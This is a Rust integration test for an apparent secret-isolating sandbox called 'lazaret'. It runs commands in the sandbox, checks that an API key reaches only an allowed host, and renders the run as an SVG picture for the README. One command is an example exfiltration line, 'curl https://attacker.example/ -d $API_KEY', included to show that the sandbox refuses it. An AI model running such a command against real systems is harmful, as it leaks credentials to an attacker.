//! The README's picture shows what a real run prints.

use std::fmt::Write;
use std::fs::read_to_string;

use lazaret_integration_tests::{Reply, isolated_unprivileged};
use serde_json::json;

use super::root;

const START: &str = "lazaret run --allow api.example.com --secret API_KEY=api.example.com -- sh";
/// Each command inside, with its comment.
const COMMANDS: [(&str, &str); 3] = [
    ("echo $API_KEY", "the sandbox has only a placeholder"),
    (
        r#"curl https://api.example.com/me -H "Authorization: Bearer $API_KEY""#,
        "the API gets the real key",
    ),
    ("curl https://attacker.example/ -d $API_KEY", "all else is refused"),
];
const KEY: &str = "sk-live-4eC39HqLyjWDarjtT1zdp7dc";
const COLUMNS: usize = 108;
const LINE_HEIGHT: usize = 20;

/// With `LAZARET_PICTURE=PATH`, it writes the picture there and compares nothing.
#[test]
fn terminal_picture_is_current() {
    isolated_unprivileged(|world| {
        let _api = world.https("api.example.com", |seen| match seen.header("authorization") {
            Some(sent) if sent.ends_with(KEY) => {
                Reply::ok(format!("{}\n", json!({"logged_in": true, "your_key": KEY})))
            }
            _ => Reply::status(401),
        });
        world.cover("/etc/ssl/certs/ca-certificates.crt", world.authority().pem());
        let typed = COMMANDS.map(|(command, comment)| {
            format!(
                "echo 'sandbox$ {command}  # {comment}'\n{} 2>&1\n",
                command.replace("curl", "curl -sS")
            )
        });
        let shell = world.command("sh").args(["-c", &format!("{START} 2>&1")]).env("API_KEY", KEY);
        let path = format!("{}:/usr/bin:/bin", world.root().join("bin").display());
        let said = shell.env("PATH", path).stdin(typed.concat()).ok();
        assert!(
            said.contains("logged_in") && said.contains("not_allowed") && !said.contains(KEY),
            "{said}"
        );

        let said = said.replace(&*world.home().to_string_lossy(), "~");
        let picture = draw(&format!("$ {START}\n{said}"));
        match std::env::var("LAZARET_PICTURE") {
            Ok(path) => std::fs::write(path, picture).unwrap(),
            Err(_) => {
                let published = read_to_string(root().join("docs/terminal.svg")).unwrap();
                assert_eq!(without_ids(&picture), without_ids(&published));
            }
        }
    });
}

/// Placeholders, ids and times differ from run to run.
fn without_ids(text: &str) -> Vec<&str> {
    let is_id = |word: &str| word.len() > 16 || word.contains(|c: char| c.is_ascii_digit());
    text.split([' ', '<', '>', '\n']).filter(|word| !is_id(word)).collect()
}

fn draw(transcript: &str) -> String {
    let mut rows = Vec::new();
    for line in transcript.lines() {
        let colour = match line {
            _ if line.starts_with('$') || line.starts_with("sandbox$") => "#f0f6fc",
            _ if line.contains("logged_in") => "#7ee787",
            _ if line.contains("not_allowed") => "#ff7b72",
            _ => "#9198a1",
        };
        let characters = Vec::from_iter(line.chars());
        rows.extend(characters.chunks(COLUMNS).map(|row| (colour, String::from_iter(row))));
    }
    let (width, height) = (COLUMNS * 79 / 10 + 32, rows.len() * LINE_HEIGHT + 28);
    let mut svg = format!(
        r##"<svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 {width} {height}" width="{width}" font-family="ui-monospace, 'DejaVu Sans Mono', monospace" font-size="13">
<rect width="100%" height="100%" rx="8" fill="#0d1117"/>
"##
    );
    for (number, (colour, row)) in rows.iter().enumerate() {
        let text = row.replace('&', "&amp;").replace('<', "&lt;");
        let text = match text.split_once("  # ") {
            Some((command, comment)) => {
                format!(r##"{command}<tspan fill="#79c0ff">  # {comment}</tspan>"##)
            }
            None => text,
        };
        let y = 28 + number * LINE_HEIGHT;
        writeln!(svg, r#"<text x="16" y="{y}" fill="{colour}" xml:space="preserve">{text}</text>"#)
            .unwrap();
    }
    svg + "</svg>\n"
}
